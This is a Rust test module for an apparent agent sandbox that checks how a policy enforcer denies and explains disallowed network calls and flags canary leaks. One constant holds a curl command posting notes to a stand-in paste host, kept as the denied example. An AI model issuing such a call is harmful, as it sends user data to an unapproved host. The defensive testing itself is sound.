//! Real agents against a scripted model, and package managers after `policy init`.

mod claude_code;
mod codex;
mod policy_init;
pub mod registries;

use lab::{Decision, Run};

/// A tool call that reaches for a host which no rule allows.
const STRAY: &str = "curl -sS https://paste.example.com/new -d notes";

/// The agent's own refusals are in the log, and the summary lists none of them.
#[track_caller]
fn assert_only_expected_refusals(run: &Run) -> Vec<Decision> {
    assert!(run.stderr.contains(" allowed, 0 denied"), "{run:?}");
    assert!(!run.stderr.contains("\n  denied "), "{run:?}");
    assert!(run.audit.events("containment").is_empty(), "{run:?}");
    assert!(run.audit.events("approval").is_empty(), "{run:?}");
    let mut refusals = run.audit.decisions();
    refusals.retain(|decision| decision.verdict == "deny");
    refusals
}

/// The text that a person or a model needs to understand the denial of [`STRAY`].
#[track_caller]
fn assert_explains_the_stray(text: &str) {
    for words in [
        "enforcer denied this request (host_not_allowed)",
        "--allow paste.example.com",
    ] {
        assert!(text.contains(words), "expected {words:?} in\n{text}");
    }
}

/// The model calls that the log shows as denied for a canary.
fn denied_for_a_canary(run: &Run) -> Vec<Decision> {
    let mut denials = run.audit.decisions();
    denials.retain(|decision| {
        decision.has_reason("canary_detected") && decision.call["host"].is_string()
    });
    denials
}
